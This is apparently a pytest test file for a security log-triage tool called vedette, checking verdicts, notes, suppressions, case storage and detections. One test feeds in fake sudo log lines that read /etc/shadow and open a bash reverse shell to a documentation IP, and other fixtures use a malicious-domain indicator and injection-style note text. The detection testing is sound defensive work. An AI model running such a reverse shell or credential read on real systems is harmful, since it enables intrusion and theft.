import hashlib
import json
import shutil
import subprocess
import sys
from concurrent.futures import ThreadPoolExecutor
from datetime import date
from pathlib import Path

import pytest
from host_logs import line
from sigma_files import rule, text_of
from sites import Logs

import vedette
from vedette import Investigation
from vedette.case.likeness import suppression
from vedette.case.queue import Filter
from vedette.errors import CaseError, NotFoundError, SettingsError
from vedette.outputs.json_document import to_json
from vedette.pretrained import FLOW_MODEL

STORED = Path(__file__).parents[1] / "stored"
DAY = 86_400


def standing(result):
    return [(each.verdict, [note.text for note in each.notes]) for each in result.incidents]


def test_a_scan_tells_what_it_read_and_used_and_a_case_keeps_that(tmp_path, case, guessing):
    (folder := tmp_path / "evidence").mkdir()
    (folder / "ssh.log").write_text(text := guessing(0, 12) + guessing(0, 12, "198.51.100.9"))
    (folder / "photo.jpg").write_bytes(b"\xff\xd8\xff\xe0" + bytes(99))
    settings = vedette.Settings(suppress=[{"reason": "ours", "host": "198.51.100.9"}])
    assert vedette.scan(folder).inputs[0].sha256 is None
    (read,) = vedette.scan(folder, digests=True).inputs
    assert (read.bytes, read.sha256) == (len(text), hashlib.sha256(text.encode()).hexdigest())

    result = vedette.scan(folder, case=case, settings=settings, models=FLOW_MODEL)
    kept = vedette.open_case(case)
    for name in ("inputs", "passed_over", "notes", "suppressed", "provenance"):
        assert getattr(kept, name) == getattr(result, name) and getattr(kept, name)
    assert kept.provenance.changed_settings == ["suppress"]
    assert kept.provenance.versions["vedette"] == vedette.__version__
    own, *shipped = kept.provenance.models
    assert own.sha256 == hashlib.sha256(Path(own.path).read_bytes()).hexdigest()
    assert "flows" in [each.card["name"] for each in shipped if each.is_shipped]


def test_a_verdict_and_a_note_can_be_given_and_taken_back(add, case, guessing):
    (incident,) = add(guessing(0, 12)).incidents
    opened = Investigation(case)
    revisions = [opened.revision()]
    for change, expected in [
        (lambda: opened.mark(incident.id, "false"), ("false", [])),
        (lambda: opened.mark(incident.id, "real"), ("real", [])),
        (lambda: opened.add_note(incident.id, " ours\r\n'; -- "), ("real", ["ours\n'; --"])),
        (lambda: opened.mark(incident.id, None), (None, ["ours\n'; --"])),
        (lambda: opened.remove_note(opened.incident(incident.id).notes[0].id), (None, [])),
        (lambda: add(guessing(12, 3)), (None, [])),
    ]:
        change()
        assert standing(vedette.open_case(case)) == standing(opened.queue()) == [expected]
        revisions.append(opened.revision())
    assert len(set(revisions)) == len(revisions) and opened.revision() == revisions[-1]
    for error, bad in [
        (NotFoundError, lambda: opened.mark("nothing", "real")),
        (NotFoundError, lambda: opened.remove_note(10**30)),
        (SettingsError, lambda: opened.mark(incident.id, "perhaps")),
        (SettingsError, lambda: opened.add_note(incident.id, " ")),
        (CaseError, lambda: opened.mark(incident.id, "false", seen=["another"])),
    ]:
        with pytest.raises(error):
            bad()


def test_they_survive_growth_at_either_end_and_a_while_away(add, case, guessing):
    (first,) = add(guessing(100, 12)).incidents
    Investigation(case).mark(first.id, "false")
    Investigation(case).add_note(first.id, "a backup job")
    expected = [("false", ["a backup job"])]
    assert standing(add(guessing(112, 3))) == expected
    earlier = add(guessing(97, 3))
    assert earlier.findings[0].id != first.findings[0].id and standing(earlier) == expected
    Investigation(case).add_note(earlier.incidents[0].id, "nightly")
    expected = [("false", ["a backup job", "nightly"])]
    off = vedette.Settings(disabled=["password-guessing"])
    assert add(guessing(115, 1), settings=off).incidents == []
    assert standing(add(guessing(116, 1))) == expected


def test_a_false_incident_that_gets_worse_is_open_again(add, case, guessing):
    (incident,) = add(guessing(0, 12)).incidents
    Investigation(case).mark(incident.id, "false")
    (worse,) = add(guessing(12, 2, gets_in=True)).incidents
    assert worse.verdict is None and "marked false" in worse.reopened
    # A verdict on what was shown before does not cover what came since.
    seen = [finding.id for finding in incident.findings]
    assert len(worse.findings) > 1
    assert Investigation(case).mark(worse.id, "false", seen=seen).verdict is None
    assert Investigation(case).mark(worse.id, "false", seen_severity="medium").verdict is None
    assert Investigation(case).mark(worse.id, "false").reopened is None


@pytest.mark.parametrize(("verdict", "merged"), [("real", "real"), ("false", None)])
def test_incidents_merge_and_split(add, case, guessing, verdict, merged):
    (incident,) = add(guessing(0, 12)).incidents
    opened = Investigation(case)
    opened.mark(incident.id, verdict)
    opened.add_note(incident.id, "first")
    (both,) = add(guessing(50, 12, "203.0.113.67")).incidents
    assert (both.verdict, len(both.findings), len(both.notes)) == (merged, 2, 1)
    rule = opened.suppress(suppression(reason="later", host="203.0.113.67"))
    assert standing(add(guessing(12, 1))) == [(verdict, ["first"])]
    opened.unsuppress(rule.id)
    assert standing(opened.queue()) == [(verdict, ["first"]), (None, [])]


def test_a_suppression_holds_at_once_and_later_until_it_is_removed(add, case, guessing):
    ours, theirs = add(guessing(0, 12) + guessing(0, 12, "10.0.0.9", "10.0.0.8")).incidents
    opened = Investigation(case)
    (kept,) = opened.suppress_like(ours.id, "our scanner")
    assert opened.suppress_like(ours.id, "our scanner") == opened.suppressions() == [kept]
    assert [each.id for each in opened.queue().incidents] == [theirs.id]
    finding = ours.findings[0]
    later = add(guessing(9 * DAY, 12, finding.sources[0], finding.targets[0]))
    assert [each.id for each in later.incidents] == [theirs.id]
    assert [(each.reason, each.findings) for each in later.suppressed] == [("our scanner", 2)]
    assert opened.queue(Filter(states=["suppressed"])).total >= 1
    opened.unsuppress(kept.id)
    opened.suppress_like(ours.id, "for a while", expires=date(2001, 1, 1))
    assert len(vedette.open_case(case).findings) == 3 and not opened.queue().states["suppressed"]
    with pytest.raises(SettingsError, match="no kind"):
        opened.suppress(suppression(reason="x", kind="nonsense"))


def test_every_incident_of_the_demo_can_be_suppressed(demo_case, case):
    opened = Investigation(shutil.copytree(demo_case, case))
    for left, incident in reversed(list(enumerate(opened.queue().incidents))):
        opened.suppress_like(incident.id, "an exercise")
        assert opened.queue().total == left


def test_the_case_is_read_and_judged_in_the_middle_of_a_scan(add, case, guessing):
    (incident,) = add(guessing(0, 12)).incidents
    opened, seen = Investigation(case), []

    class Meddling(vedette.Progress):
        def stage(self, description, total):
            if description == "Detecting":
                program = f"import vedette; vedette.Investigation({str(case)!r}).mark"
                subprocess.run([sys.executable, "-c", f"{program}({incident.id!r}, 'real')"])
                seen.append((opened.search("").total, opened.incident(incident.id).verdict))

    assert standing(add(guessing(0, 20), progress=Meddling())) == [("real", [])]
    assert seen == [(12, "real")] and opened.search("").total == 20


def test_searches_go_on_while_scans_replace_the_parts(add, case, guessing):
    add(guessing(0, 12))
    opened, totals = Investigation(case), set()
    with ThreadPoolExecutor(1) as pool:
        scans = pool.submit(lambda: [add(guessing(0, count)) for count in (13, 14, 15)])
        while not scans.done():
            totals.add(opened.search("10.0.0.7").total)
    assert scans.result() and totals <= {12, 13, 14, 15}


@pytest.mark.parametrize("name", ["case-1", "case-2"])
def test_an_older_case_is_served_untouched_then_judged_then_scanned(name, add, case, guessing):
    shutil.copytree(STORED / name, case)
    before = {path: path.read_bytes() for path in case.rglob("*") if path.is_file()}
    opened = Investigation(case)
    (incident,) = opened.queue().incidents
    assert opened.about().provenance is None and len(opened.about().inputs[0].sha256) == 64
    assert opened.events_behind(incident.findings[0]).rows and opened.search("").total
    assert opened.host(incident.findings[0].sources[0]).incident_count == 1
    assert before == {path: path.read_bytes() for path in case.rglob("*") if path.is_file()}
    opened.mark(incident.id, "real")
    add(guessing(0, 12))
    assert opened.incident(incident.id).verdict == "real" and opened.about().provenance


def test_the_command_shows_verdicts_and_does_not_fail_on_false_ones(add, case, guessing):
    result = add(guessing(0, 12))
    command = [sys.executable, "-m", "vedette", "scan", result.inputs[0].path, "--case", case]
    Investigation(case).mark(result.incidents[0].id, "false")
    Investigation(case).add_note(result.incidents[0].id, "ours \x1b[31m")
    text = subprocess.check_output([*command, "--fail-on", "low", "--all"], text=True)
    text = " ".join(text.split())
    assert "No incident needs attention" in text and "marked false" in text
    assert "ours \\x1b[31m" in text
    (incident,) = json.loads(to_json(vedette.open_case(case)))["incidents"]
    assert (incident["verdict"], incident["notes"][0]["text"]) == ("false", "ours \x1b[31m")


@pytest.fixture
def sigma_rules(tmp_path):
    source = {"product": "linux", "service": "sshd"}
    rules = [rule([word], word, source, id=word) for word in ("noisy", "exploit")]
    (path := tmp_path / "rules.yml").write_text(text_of(*rules))
    return path


def test_suppressing_one_rule_on_a_host_hides_no_other(add, case, sigma_rules):
    (incident,) = add(
        line(0, "noisy") + line(1, "other") + line(2, "noisy"), rules=sigma_rules
    ).incidents
    opened = Investigation(case)
    assert opened.events_behind(incident.findings[0]).totals == {"log": 2}
    (kept,) = opened.suppress_like(incident.id, "ours")
    assert (kept.rule.kind, opened.queue().total) == ("sigma:noisy", 0)
    later = add(line(60, "noisy") + line(90, "exploit"), rules=sigma_rules)
    assert [each.rule for each in later.findings] == ["exploit"]
    assert opened.queue().incidents == later.incidents


def test_a_false_indicator_dismisses_no_other(add, case, tmp_path):
    (listed := tmp_path / "bad.txt").write_text("203.0.113.0/28\nstale.example\nevil.example\n")
    logs = Logs()
    for n in (1, 2):
        logs.visit(n, "10.0.0.5", f"198.51.100.{n}", "stale.example")
    (incident,) = add(logs, intel=listed).incidents
    Investigation(case).mark(incident.id, "false")
    logs.visit(3 * DAY, "10.0.0.5", "198.51.100.77", "evil.example")
    later = add(logs, intel=listed, models=vedette.learn_from_verdicts(case).model)
    assert [each.rule for each in later.findings if each.severity >= "medium"] == ["evil.example"]


def test_another_sign_on_the_same_host_is_not_more_of_the_same(add, case):
    def ran(at, command):
        return line(at, f"ada : TTY=pts/0 ; PWD=/tmp ; USER=root ; COMMAND={command}", "sudo")

    (incident,) = add(ran(0, "/bin/cat /etc/shadow")).incidents
    Investigation(case).suppress_like(incident.id, "an audit")
    later = add(ran(60, "/bin/bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"))
    assert [each.rule for each in later.findings] == ["ran hidden or downloaded code"]


@pytest.mark.parametrize(
    "conditions",
    [
        {"kind": "flood"},
        {"host": "10.0.0.0/8"},
        {"target": "10.0.0.25"},
        {"host": "0.0.0.0/0", "target": "10.0.0.0/24", "kind": "password-guessing"},
    ],
)
def test_the_queue_and_the_report_agree_on_what_is_suppressed(conditions, demo_case, case):
    shutil.copytree(demo_case, case)
    opened = Investigation(case)
    opened.suppress(suppression(reason="ours", **conditions))
    assert opened.findings_with_marks()["is_covered"].any()
    assert opened.queue().incidents == vedette.open_case(case).incidents
